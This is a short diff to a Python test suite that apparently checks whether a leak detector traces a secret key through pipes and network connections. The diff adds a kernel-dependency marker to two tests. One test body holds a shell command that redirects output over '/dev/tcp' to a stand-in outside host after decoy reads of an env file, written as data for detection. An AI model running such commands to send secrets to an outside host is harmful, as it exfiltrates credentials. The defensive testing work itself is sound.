@@ -6,6 +6,7 @@ import subprocess
 
 from rig.agent import Agent
 from rig.listeners import Listener
+from rig.marks import depends_on_kernel
 from rig.processes import worker_of
 from rig.scenario import Scenario
 from rig.world import ELSEWHERE, KEY, PROJECT
@@ -32,6 +33,7 @@ class Limits(Scenario):
         )
         self.assert_leak()
 
+    @depends_on_kernel
     def test_a_key_is_followed_through_a_pipe_that_carried_many_decoys_before(self):
         self.world.run(
             "{ for i in {1..130}; do : < .env.example; done; echo first;"
@@ -39,6 +41,7 @@ class Limits(Scenario):
         )
         self.assert_leak()
 
+    @depends_on_kernel
     def test_a_key_is_followed_onto_a_connection_that_carried_many_decoys_before(self):
         self.world.run(
             f"exec > /dev/tcp/{ELSEWHERE}/{self.listener.port}; for i in {{1..130}}; do : < .env.example; done;"
